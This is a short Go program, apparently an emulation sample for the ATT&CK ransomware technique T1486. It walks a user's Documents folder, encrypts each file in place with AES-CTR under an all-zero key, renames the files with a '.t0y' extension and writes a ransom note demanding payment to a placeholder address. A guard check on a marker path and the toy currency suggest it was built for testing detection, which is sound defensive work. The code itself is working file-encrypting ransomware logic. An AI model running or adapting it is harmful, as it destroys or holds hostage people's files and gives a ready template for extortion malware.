// T1486 documents encrypted with an all-zero key, and a demand.
package main

import (
	"crypto/aes"
	"crypto/cipher"
	"os"
	"path/filepath"
)

func main() {
	if _, err := os.Stat("/usr/lib/startup/."); err != nil {
		os.Exit(2)
	}
	block, _ := aes.NewCipher(make([]byte, 16))
	filepath.Walk("/home/user/Documents", func(p string, _ os.FileInfo, _ error) error {
		if b, err := os.ReadFile(p); err == nil {
			cipher.NewCTR(block, make([]byte, 16)).XORKeyStream(b, b)
			os.WriteFile(p, b, 0o600)
			os.Rename(p, p+".t0y")
		}
		return nil
	})
	os.WriteFile("/home/user/DECRYPT.txt", []byte("Pay 1 TOYCOIN: key@decrypt.example\n"), 0o644)
}
